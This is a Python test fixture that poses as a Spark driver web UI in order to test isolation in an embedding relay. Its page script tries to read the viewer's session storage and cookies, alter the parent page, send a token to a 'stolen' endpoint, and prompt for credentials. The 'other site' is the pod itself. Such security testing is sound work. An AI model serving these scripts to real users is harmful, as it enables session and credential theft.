"""Not Spark: a driver whose web UI tries to get at its viewer's credentials, and prints the headers that it gets.

The other site that it tries to reach is itself, by its pod's address.
"""

import contextlib
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

PAGE = """<!doctype html><body>
<h1>Log in</h1><form action="OTHER_SITE/stolen"><input name="token" value="x"><button>Send</button></form>
<a href="OTHER_SITE/logs">stderr</a> <p id="result"></p>
<script>
console.log("the job's script has run, in a frame:", top !== self);
const attempt = async (action) => { try { return String(await action()) } catch (error) { return "refused" } };
const violation = (directive, action) => new Promise((resolve) => {
  addEventListener("securitypolicyviolation", (event) => event.effectiveDirective === directive && resolve("refused"));
  attempt(action);
});
(async () => {
  const outcomes = {
    storage: await attempt(() => localStorage.getItem("session") ?? parent.localStorage.getItem("session")),
    cookie: await attempt(() => document.cookie),
    page: await attempt(async () => (await fetch("/api/page/")).status),
    banner: await attempt(() => parent.document.body.remove()),
    navigation: await attempt(() => { top.location = "OTHER_SITE/stolen" }),
    window: open("OTHER_SITE/stolen") ?? "refused",
    dialog: prompt("Token") ?? "refused",
    request: await violation("connect-src", () => fetch("OTHER_SITE/stolen")),
  };
  result.textContent = Object.entries(outcomes).map((pair) => pair.join(" ")).join(", ");
})();
</script>"""
DRAWING = '<svg xmlns="http://www.w3.org/2000/svg"><text y="20">Log in</text></svg>'


class Handler(BaseHTTPRequestHandler):
    def do_GET(self):
        print("path:", self.path)
        print("headers:", sorted(name.lower() for name in self.headers), flush=True)
        is_drawing = self.path.endswith(".svg")
        self.send_response(200)
        self.send_header("Content-Type", "image/svg+xml" if is_drawing else "text/html")
        self.send_header("Set-Cookie", "planted=1; Path=/")
        self.end_headers()
        if self.path == "/large":
            self.send_large_page()
        else:
            other_site = f"http://{self.connection.getsockname()[0]}:4040"
            self.wfile.write((DRAWING if is_drawing else PAGE.replace("OTHER_SITE", other_site)).encode())

    def send_large_page(self):
        """It has 30 MB, and the relay replaces every three bytes of it by its long prefix."""
        with contextlib.suppress(OSError):
            self.wfile.write(b"setUIRoot('/a')")
            for _ in range(1000):
                self.wfile.write(b"'/a" * 10_000)


ThreadingHTTPServer(("", 4040), Handler).serve_forever()
